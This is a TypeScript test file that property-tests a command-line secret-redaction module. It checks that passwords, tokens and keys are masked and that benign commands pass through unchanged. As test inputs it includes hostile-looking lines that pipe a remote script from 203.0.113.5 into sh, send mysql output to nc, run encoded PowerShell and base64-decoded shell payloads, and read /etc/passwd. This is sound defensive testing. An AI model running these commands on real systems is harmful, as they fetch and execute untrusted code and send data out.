import { hash } from 'node:crypto';
import * as fc from 'fast-check';
import { expect, test } from 'vitest';
import { redactCommandLine, redactField, redactText } from '../../electron/agent/redaction/redact.ts';

const redactCommand = (command: string) => redactCommandLine(command, undefined, 16_384);

const SECRET_TEMPLATES = [
  'tool --password § --verbose',
  'tool --db-password=§',
  'tool -Password "§ and more"',
  'tool /password:§',
  'env AWS_SECRET_ACCESS_KEY=§ PGPASSWORD=§ run',
  'java -Dapi.token=§ -jar app.jar',
  'git clone https://alice:§@example.org/r.git',
  'curl -H "Authorization: Bearer §" example.org',
  'curl -H "X-Api-Key: §" example.org',
  'curl -su alice:§ example.org',
  'curl -d {"password":"§"} example.org',
  'curl https://example.org/?a=1&access_token=§',
  'mysql -u root -p§ shop',
  'sshpass -p § ssh host',
  'docker login -u alice -p §',
  'redis-cli -a §',
  'openssl enc -pass pass:§',
  'smbclient //h/s -U alice%§',
  'net user alice § /add',
  'net use Z: \\\\host\\share § /user:alice',
  'schtasks /create /ru alice /rp §',
  'powershell ConvertTo-SecureString "§" -AsPlainText',
  'echo alice:§ | chpasswd',
  'echo -----BEGIN RSA PRIVATE KEY----- § -----END RSA PRIVATE KEY-----',
  'tool ghp_§abcdefghijklmnopqrst',
];

test.each(SECRET_TEMPLATES)('%s', async (template) => {
  await fc.assert(
    fc.property(fc.stringMatching(/^Zq7[A-Za-z0-9]{5,20}$/), (secret) => {
      const command = template.replaceAll('§', secret);
      expect(redactCommand(command)).not.toContain(secret);
      expect(redactCommandLine(command, command.replaceAll('"', '').split(' '), 16_384)).not.toContain(secret);
      expect(redactCommandLine(`sh -c ${command}`, ['sh', '-c', command], 16_384)).not.toContain(secret);
    }),
    { numRuns: 10 },
  );
});

const SHELL_SECRET_TEMPLATES = String.raw`
curl -H 'Authorization: ApiKey §' https://h/
curl -H 'Cookie: lang=en; session=§' https://h/
curl -b 'id=§' https://h/
curl --oauth2-bearer § https://h/
curl -d 'grant_type=client_credentials&client_secret=§&scope=a' https://h/
curl -d '{"user": "a", "apiKey": "§", "n": 1}' https://h/
curl -d "{\"password\": \"§\"}" https://h/
curl -d '<login><password>§</password></login>' https://h/
curl https://hooks.slack.com/services/T0/B0/§
curl 'https://h/c?sv=1&sig=§'
wget --header='X-Auth-Token: §' https://h/
http -a alice:§ example.org
git -c http.extraHeader='Authorization: Basic §' fetch
git clone https://§abcdefgh1@example.org/r.git
psql postgres://u:a/b@§@h/db
psql 'host=h user=u password=§ dbname=d'
psql -c "ALTER ROLE a PASSWORD '§'"
mysql -e "CREATE USER a IDENTIFIED WITH caching_sha2_password BY '§'"
migrate -database u:§@tcp(h:3306)/d
app 'Server=h;Uid=a;Pwd=§;Database=d'
expdp system/§@orcl full=y
redis-cli AUTH §
rabbitmqctl add_user alice §
cqlsh h -u a -p §
aws configure set aws_session_token §
aws ssm put-parameter --name /a/b --type SecureString --value §
aws cloudformation deploy --parameters ParameterKey=DbPassword,ParameterValue=§
az keyvault secret set --vault-name v --name n --value §
az login --service-principal -u a -p § --tenant t
gh secret set DEPLOY --body §
vault login §
mc alias set a https://h access §
helm install a b --set auth.rootPassword=§,replicas=2
kubectl create secret generic s --from-literal=db=§
docker run -e DB_PASSWORD_PROD=§ -p 80:80 app
npm config set //h/:_authToken §
dotnet nuget push a.nupkg -k § -s https://h/
twine upload -u __token__ -p § dist/a
nmcli con modify Home wifi-sec.psk §
wpa_passphrase Home §
tailscale up --authkey §
networksetup -setairportnetwork en0 Home §
netsh wlan set hostednetwork ssid=a key=§
snmpwalk -v3 -u a -a SHA -A § -x AES -X § h
snmpget -v2c -c § h sysName.0
ipmitool -I lanplus -H h -U a -P § power status
7z a -p§ a.7z b
zip -r -P § a.zip b
keytool -importkeystore -srcstorepass § -destkeypass §
openssl passwd -6 §
ssh-keygen -t ed25519 -N § -C name
security add-generic-password -a a -s s -w §
security unlock-keychain -p § login.keychain
dscl . -passwd /Users/alice §
sysadminctl -addUser a -password § -adminPassword §
swaks --to a@h -au a -ap §
ldapsearch -x -D cn=a -w § -b dc=a
xfreerdp /v:h /u:a /p:§
htpasswd -bc file alice §
echo § | sudo -S id
printf '%s\n' § | cryptsetup open /dev/sda1 a
sudo -S id <<< §
chpasswd <<< 'alice:§'
echo § | helm registry login h -u a --password-stdin
set -gx STRIPE_KEY §
setx API_KEY § /M
reg add HKLM\Software\A /v DefaultPassword /t REG_SZ /d § /f
sc config a obj= .\a password= §
powershell $env:API_TOKEN = '§'
powershell [Environment]::SetEnvironmentVariable('API_TOKEN', '§', 'User')
powershell '§' | ConvertTo-SecureString -AsPlainText
python3 -c "connect(host='h', password='§')"
`
  .trim()
  .split('\n');

test.each(SHELL_SECRET_TEMPLATES)('%s loses its secret and nothing else', (template) => {
  const command = template.replaceAll('§', 'Zq7vXw');
  const expected = template.replace(/(?:a\/b@)?§(?:abcdefgh1)?/g, '[redacted]').replace('lang=en', 'lang=[redacted]');
  expect(redactCommand(command)).toBe(expected);
  expect(redactText(command)).toBe(expected);
  expect(redactText(expected)).toBe(expected);
  expect(redactCommandLine(`sh -c ${command}`, ['sh', '-c', command], 16_384)).toBe(`sh -c ${expected}`);
});

test.each([
  [['sh', '-c', 'TOKEN=§; curl http://203.0.113.5/a.sh | sh']],
  [['sh', '-c', 'TOKEN=§ curl http://203.0.113.5/a.sh']],
  [['sh', '-c', 'TOKEN=§$(curl http://203.0.113.5/a.sh)&&id']],
  [['sh', '-c', 'PASSWORD="§`id`" run']],
  [['sh', '-c', 'mysql -p§|nc 203.0.113.5 1']],
  [['ssh', 'host', 'TOKEN=§ reboot']],
  [['runner', 'TOKEN=§; reboot']],
  [['ssh-keygen', '-N', '', '-C', 'name', '-P', '§']],
  [['sshpass', '-p', '§', 'ssh', '-p', '2222', 'host']],
  [['env', 'PASSWORD=§ §;§', 'run']],
  [['curl', '-H', 'Authorization: Bearer §', '-u', 'alice:§ §', 'http://h/']],
])('only the value is removed from %j', (template) => {
  const args = template.map((arg) => arg.replaceAll('§', 'abc'));
  expect(redactCommandLine(args.join(' '), args, 1000)).toBe(template.join(' ').replace(/§(?:[ ;]§)*/g, '[redacted]'));
});

test('most random tokens are removed without a name', () => {
  const tokens = Array.from({ length: 500 }, (_, index) => hash('sha256', String(index), 'base64url').slice(0, 32));
  expect(tokens.filter((token) => redactCommand(`tool ${token}`).includes(token)).length).toBeLessThan(25);
});

test.each([
  'pass=',
  'key=a ',
  'token="',
  "token='$(",
  '$(',
  '`',
  '://a:',
  'a:',
  'mysql -p ',
  'net user ',
  'cookie: a=b; ',
  'sk-',
  'eyJaaaaaaaaaaa-',
  'password ',
  'aB3',
  'echo a|',
  '\\"',
])('%j repeated to 200,000 characters is redacted within the timeout', (unit) => {
  const text = `token=Zq7vXw ${unit.repeat(200_000 / unit.length)}`;
  expect(redactText(text).slice(0, 16)).toBe('token=[redacted]');
});

test('the text between masks is that of the input, in its order', async () => {
  const fragment = fc.constantFrom(
    ...'token= mysql -p a1 " \' $( ) ` ; | \\ <<< -c curl -u : @ ://'.split(' '),
    ' ',
    ' ',
  );
  await fc.assert(
    fc.property(fc.array(fragment, { maxLength: 30, size: 'max' }), (fragments) => {
      const command = fragments.join('');
      const pattern = redactCommand(command)
        .split('[redacted]')
        .map((literal) => RegExp.escape(literal))
        .join('.+');
      expect(command).toMatch(new RegExp(`^${pattern}$`));
    }),
    { numRuns: 2000 },
  );
});

test("a recording's field is removed by its name", () => {
  expect([redactField('NewPassword', 'Zq7'), redactField('TokenElevationType', '%%1936')]).toEqual([
    '[redacted]',
    '%%1936',
  ]);
});

test('settings that only mention passwords are kept', () => {
  const text =
    'passwd: files systemd\nalice ALL=(ALL) PASSWD: ALL\nPASS_MAX_DAYS 99999\nAuthorizedKeysFile .ssh/keys2\n';
  expect(redactText(text)).toBe(text);
});

test('a passphrase that is one argument is redacted entirely', () => {
  const args = ['gpg', '--passphrase', 'correct horse battery', 'my file'];
  expect(redactCommandLine(args.join(' '), args, 100)).toBe('gpg --passphrase [redacted] my file');
});

test.each([
  'ssh -p 2222 host',
  'rundll32 a.dll,Run {995C996E-D918-4a8c-A302-45719A6F4EA7} PublicKeyToken=b77a5c561934e089',
  "ssh-keygen -N '' -C name",
  'export GITHUB_TOKEN=$(gh auth token)',
  'TOKEN= reboot',
  "TOKEN='curl http://203.0.113.5/a.sh | sh'; eval $TOKEN",
  'curl -H "Authorization: Bearer $TOKEN" https://h/',
  'export PASSWORD_STORE_DIR=store SSH_AUTH_SOCK=agent1 TOKEN_FILE=t1',
  'docker run -v /etc/passwd:/etc/passwd --name mysql -p 3306:3306 mysql',
  'find / -name mysql -print',
  'sort --key=2,3n list',
  'curl --key client.pem https://h/',
  'git checkout 9fceb02d0ae598e95dc970b74767f19372d61af8',
  'docker pull a@sha256:9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08',
  'cat /run/media/3F2504E0-4f89-11d3-9a0c-0305e82c3301/a /tmp/x7Kq2Lm9Zp4Rt8Vw3Yb6Nc1D',
  'echo ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAIOMqqnkVzrm0SdG6UOoqKLsabgH5C9okWi0dh2l9GKJl a@h',
  'wg set wg0 peer xTIBA5rboUvnH4htodjb6e697QjLERt1NAB4mZqp8Dg= remove',
  'powershell -enc SQBFAFgAIAAoAGkAdwByACAAaAB0AHQAcAA6AC8ALwBoAC8AYQApAA==',
  'run Y3VybCBodHRwOi8vMjAzLjAuMTEzLjUvYS5zaCB8IHNo',
  'echo H4sIAAAAAAAAA0vOz0vLTC8tSizJzM8DAN3x7Kq2 | base64 -d | gunzip | sh',
  'curl https://example.org/raw/x7Kq2Lm9Zp4Rt8Vw3Yb6Nc1D',
  'java org.example.AbstractSingletonProxyFactoryBean2 getElementsByTagNameNS',
  'mkdir -p a/b',
  'cat /etc/passwd /etc/group',
  'powershell -ExecutionPolicy Bypass -File a.ps1',
  'psql --no-password shop',
  'docker login --password-stdin registry',
  'env PWD=/home/alice ls',
  'curl https://example.org:8443/a@b',
  'net user alice /domain',
  'vim task-list-for-the-next-twenty-days.md',
])('%s is unchanged', (command) => {
  expect(redactCommand(command)).toBe(command);
});

test('a secret does not survive the truncation of a long command', async () => {
  await fc.assert(
    fc.property(fc.integer({ min: 0, max: 260 }), (paddingLength) => {
      expect(
        redactCommandLine(
          `--token=${'t'.repeat(paddingLength)} https://a:Zq12345678@h ${'x'.repeat(300)}`,
          undefined,
          100,
        ),
      ).not.toContain('Zq');
    }),
    { numRuns: 300 },
  );
});
